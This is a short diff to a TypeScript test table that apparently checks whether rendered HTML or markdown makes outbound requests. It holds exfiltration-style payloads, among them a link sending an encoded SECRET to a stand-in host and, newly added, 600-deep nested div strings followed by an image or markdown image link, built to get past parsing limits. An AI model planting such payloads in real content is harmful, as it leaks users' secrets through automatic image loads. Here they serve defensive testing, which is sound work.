@@ -75,6 +75,8 @@ const TABLE: Record<string, Partial<Record<'fired' | 'clear' | 'unable' | 'faile
       `<IMG alt=">" SRC=${link}>`,
       `<a href='//x.invalid/${btoa(SECRET)}'>a</a>`,
       `<div style="background: url(${link})"></div>`,
+      `${'<div>'.repeat(600)}<img src="${link}">`,
+      `${'<div>'.repeat(600)}${'</div>'.repeat(600)}\n\n![a](${link})`,
     ],
     clear: [
       link,
